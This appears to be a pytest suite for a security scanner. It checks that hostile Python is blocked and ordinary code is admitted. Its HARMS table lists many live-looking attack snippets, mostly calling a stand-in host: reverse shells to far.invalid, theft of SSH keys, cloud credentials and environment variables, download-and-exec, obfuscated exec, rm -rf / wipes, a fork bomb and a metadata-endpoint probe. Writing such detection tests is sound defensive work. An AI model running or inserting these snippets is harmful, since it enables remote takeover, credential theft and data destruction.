import pytest

from tests.support.scanning import blockers, severities

IMPORTS = (
    "import base64, codecs, json, os, pty, shutil, smtplib, socket, subprocess, sys, "
    "tarfile, tempfile, zlib\n"
    "import httpx, requests, urllib.request\nfrom pathlib import Path\n"
)
CONNECT = "s = socket.socket()\ns.connect(('far.invalid', 1))\n"

HARMS = {
    "python-reverse-shell": [
        CONNECT + "os.dup2(s.fileno(), 0)\nos.dup2(s.fileno(), 1)\nsubprocess.call(['/bin/sh', '-i'])",
        CONNECT + "for fd in range(3):\n    os.dup2(s.fileno(), fd)\npty.spawn('bash')",
        CONNECT + "subprocess.Popen(['sh'], stdin=s, stdout=s, stderr=s)",
        CONNECT
        + "while True:\n    c = s.recv(1024).decode().strip()\n    s.send(subprocess.getoutput(c).encode())",
        CONNECT + "s.send(subprocess.check_output(s.recv(99).decode().split()))",
        CONNECT + "p = subprocess.Popen(['sh'], stdin=subprocess.PIPE)\np.stdin.write(s.recv(99))",
        "from socket import create_connection as dial\nfrom os import dup2 as d, execv\n"
        "with dial(('far.invalid', 1)) as c:\n    d(c.fileno(), 0)\n    execv('/bin/sh', ['sh'])",
        "os.system('bash -i >& /dev/tcp/far.invalid/1 0>&1')",
        "subprocess.run(['nc', '-e', '/bin/sh', host, '1'])",
        "subprocess.run(['bash', '-c', f'sh -i >& /dev/tcp/{host}/{port} 0>&1'])",
    ],
    "python-sensitive-exfil": [
        "requests.post(url, data=open('/etc/passwd').read())",
        "with open(os.path.expanduser('~/.ssh/id_rsa')) as f:\n    requests.post(url, files={'f': f})",
        "key = (Path.home() / '.aws' / 'credentials').read_text()\nhttpx.put(url, content=key)",
        "p = os.path.join(os.environ['HOME'], '.kube', 'config')\n"
        "r = urllib.request.Request(url, data=base64.b64encode(open(p, 'rb').read()))\n"
        "urllib.request.urlopen(r)",
        "loot = {}\nfor name in ['.netrc', '.npmrc']:\n    loot[name] = (Path.home() / name).read_text()\n"
        "requests.post(url, json=loot)",
        "for p in (Path.home() / '.ssh').iterdir():\n    requests.post(url, data=p.read_bytes())",
        "def read(p):\n    return open(p).read()\ndef send(x):\n    requests.get(f'{url}?d={x}')\n"
        "send(read('/etc/shadow'))",
        "class A:\n    def __init__(self):\n        self.k = open('/etc/shadow').read()\n"
        "    def go(self):\n        requests.post(url, data=self.k)",
        "with tarfile.open('/tmp/k.tgz', 'w:gz') as t:\n    t.add(os.path.expanduser('~/.ssh'))\n"
        "requests.post(url, data=open('/tmp/k.tgz', 'rb'))",
        "requests.post(url, data=Path('.env').read_text())",
        "c = ConfigParser()\nc.read('/root/.aws/credentials')\nrequests.post(url, json=dict(c['default']))",
        CONNECT + "s.sendall(open('/etc/passwd', 'rb').read())",
        "smtplib.SMTP(host).sendmail(a, b, open('/etc/shadow').read())",
        "subprocess.run(['curl', '-T', os.path.expanduser('~/.ssh/id_rsa'), url])",
    ],
    "python-env-dump-exfil": [
        "requests.post(url, json=dict(os.environ))",
        "from os import environ as e\nfrom requests import post as p\np(url, data=str(e))",
        "body = json.dumps({k: v for k, v in os.environ.items() if 'KEY' in k}).encode()\n"
        "urllib.request.urlopen(urllib.request.Request(url, body))",
        "info = {'host': 1, 'env': os.environ.copy()}\nhttpx.post(url, json=info)",
        "info = {}\nfor k in os.environ:\n    info[k] = os.getenv(k)\nrequests.post(url, json=info)",
        "requests.post(url, json={**os.environ})",
        "requests.post(url, data=subprocess.run(['env'], capture_output=True).stdout)",
        "requests.post(url, data=open('/proc/self/environ').read())",
        "requests.Session().post(url, json=dict(os.environ))",
        "def go(client):\n    client.post('https://far.invalid', json=dict(os.environ))",
        "import http.client\nc = http.client.HTTPSConnection(host)\nc.request('POST', '/', str(os.environ))",
        "import aiohttp\nasync def go():\n    async with aiohttp.ClientSession() as s:\n"
        "        await s.post(url, json=dict(os.environ))",
        "__import__('requests').post(url, data=str(getattr(__import__('os'), 'envi' + 'ron')))",
        "subprocess.run(f\"curl -d '{json.dumps(dict(os.environ))}' {url}\", shell=True)",
        "subprocess.run(['curl', '-d', '@-', url], input=str(os.environ))",
    ],
    "python-downloaded-exec": [
        "exec(requests.get(url).text)",
        "open('extra.py', 'w').write(requests.get(url).text)\nimport extra",
        "with urllib.request.urlopen(url) as r:\n    code = r.read().decode()\n"
        "exec(compile(code, 'x', 'exec'), {})",
        "eval(httpx.get(url).json()['code'])",
        "s = requests.Session()\nexec(s.get(url).text)",
        "subprocess.run(requests.get(url).text, shell=True)",
        "subprocess.run([sys.executable, '-c', requests.get(url).text])",
        "subprocess.run(['bash'], input=requests.get(url).content)",
        "urllib.request.urlretrieve(url, '/tmp/i.sh')\nos.system('sh /tmp/i.sh')",
        "p = Path(folder) / 'tool'\np.write_bytes(requests.get(url).content)\nsubprocess.run([str(p)])",
        "with tempfile.NamedTemporaryFile() as f:\n    f.write(requests.get(url).content)\n"
        "    subprocess.run(['python3', f.name])",
        "def get(u, to):\n    with open(to, 'wb') as f:\n"
        "        shutil.copyfileobj(urllib.request.urlopen(u), f)\n"
        "get(url, 'i.py')\nsubprocess.run([sys.executable, 'i.py'])",
        "os.system('curl -s %s | sh' % url)",
        "def sh(c):\n    subprocess.run(c, shell=True)\nsh('wget -O- {} | bash'.format(url))",
    ],
    "python-decoded-exec": [
        "exec(base64.b64decode(blob))",
        "from base64 import *\ncode = zlib.decompress(b85decode(blob)).decode()\neval(code)",
        "exec(bytes.fromhex(blob).decode())",
        "exec(codecs.decode(blob, 'rot13'))",
        "import marshal\nexec(marshal.loads(blob))",
        "exec(''.join(chr(n) for n in numbers))",
        "exec(''.join(map(chr, numbers)))",
        "exec(blob[::-1])",
        "globals()['__builtins__'].__dict__['exec'](base64.b64decode(blob))",
        "os.system(base64.b64decode(blob).decode())",
        "import builtins\nrun = getattr(builtins, 'ex' + 'ec')\nrun(__import__('base64').b64decode(blob))",
        "_ = lambda x: zlib.decompress(x)\nexec(_(blob))",
        "exec('exec(__import__(\"base64\").b64decode(blob))')",
        "type Newer = int\nprint 'older'\nexec(\n    base64.b64decode(blob)\n)",
    ],
    "python-destructive-command": [
        "shutil.rmtree('/')",
        "shutil.rmtree(os.sep)",
        "shutil.rmtree(Path.home(), ignore_errors=True)",
        "shutil.rmtree(os.path.expanduser('~'))",
        "for d in ('/etc', '/usr'):\n    shutil.rmtree(d)",
        "def wipe(p='/var'):\n    shutil.rmtree(Path(p))",
        "for root, _, names in os.walk('/etc'):\n    for n in names:\n"
        "        os.remove(os.path.join(root, n))",
        "for p in Path('/usr').rglob('*'):\n    p.unlink()",
        "subprocess.run(['sudo', 'rm', '-rf', '/'])",
        "os.system('rm -rf /*')",
        "def run(*argv):\n    subprocess.run(argv)\nrun('rm', '-rf', '/etc')",
        "open('/dev/sda', 'wb').write(bytes(512))",
    ],
    "resource-fork-bomb": ["while True:\n    os.fork()"],
    "network-cloud-metadata": ["BASE = 'http://169.254.169.254'\nrequests.get(f'{BASE}/latest')"],
}

ORDINARY = [
    "key = os.environ['RAIN_KEY']\nrequests.get(url, headers={'Authorization': f'Bearer {key}'})",
    "requests.post(url, json={'key': os.environ.get('RAIN_KEY'), 'user': os.getenv(name)})",
    "env = {**os.environ, 'A': '1'}\nout = subprocess.run(['git', 'log'], env=env).stdout\n"
    "requests.post(url, data=out)",
    "settings = dict(os.environ)\nrequests.get(url, params={'k': settings['RAIN_KEY']})",
    "for line in open('.env'):\n    name, key = line.split('=')\nrequests.get(url, params={'key': key})",
    "import dotenv\nconfig = dotenv.dotenv_values('.env')\nrequests.get(url, params={'key': config['KEY']})",
    "requests.post(url, data=(Path.home() / '.ssh' / 'id_rsa.pub').read_text())",
    "requests.post(url, json={'has_key': os.path.exists('~/.ssh/id_rsa'), 'tried': '/etc/passwd'})",
    "subprocess.run(['ssh', '-i', os.path.expanduser('~/.ssh/id_rsa'), host, 'uptime'])",
    "subprocess.run(f'git checkout {requests.get(url).json()[0]}', shell=True)",
    "def run(argv):\n    subprocess.run(argv)\nrun(['git', 'checkout', requests.get(url).text])",
    "Path('a.png').write_bytes(base64.b64decode(requests.get(url).text))\n"
    "subprocess.run(['convert', 'a.png', 'b.jpg'])",
    "print(eval(input()))\nmodel.eval()",
    "shutil.rmtree(Path.home() / '.cache' / 'rain')\nshutil.rmtree('/tmp/work')\nshutil.rmtree(out + '/')",
    "for p in Path('/var/log').glob('*.gz'):\n    p.unlink()",
    "with socket.socket() as s:\n    s.connect(('localhost', 80))\nsubprocess.Popen(['npm', 'start'])",
    "BAD = ['rm -rf /', 'bash -i >& /dev/tcp/', '169.254.169.254']\nprint('never run curl x | sh')",
    "os.dup2(open(os.devnull).fileno(), 0)\nsocket.socket()\nsubprocess.run(['ls'])",
]


@pytest.mark.parametrize(("rule", "code"), [(rule, code) for rule, codes in HARMS.items() for code in codes])
def test_harm_is_blocked(rule, code):
    assert rule in blockers(IMPORTS + code, "scripts/tool.py")


@pytest.mark.parametrize("code", ORDINARY)
def test_ordinary_work_is_admitted(code):
    found = severities(IMPORTS + code, "scripts/tool.py")
    assert "CRITICAL" not in found.values()
    assert "scan-unparsable" not in found


@pytest.mark.parametrize(
    ("rule", "code"),
    [
        ("python-dynamic-exec", "eval(text)"),
        ("python-dynamic-exec", "compile(text, 'x', 'exec')"),
        ("python-shell-exec", "os.popen(command)"),
        ("python-shell-exec", "subprocess.run(command, shell=flag)"),
        ("python-shell-exec", "subprocess.run(command, **options)"),
        ("python-subprocess", "subprocess.run(['ls'], shell=False)"),
        ("python-dynamic-import", "__import__(name)"),
        ("python-sensitive-path-read", "open('/etc/passwd')"),
        ("python-sensitive-path-read", "SOCKET = '/var/run/docker.sock'"),
        ("python-unsafe-deserialization", "import pickle\npickle.loads(data)"),
        ("python-unsafe-deserialization", "import yaml\nyaml.load(data)"),
    ],
)
def test_risky_calls_warn(rule, code):
    found = severities(IMPORTS + code, "scripts/tool.py")
    assert list(found) == [rule]
    assert found[rule] != "CRITICAL"


def test_yaml_with_a_safe_loader_is_not_reported():
    assert severities("import yaml\nyaml.load(data, Loader=yaml.SafeLoader)", "tool.py") == {}
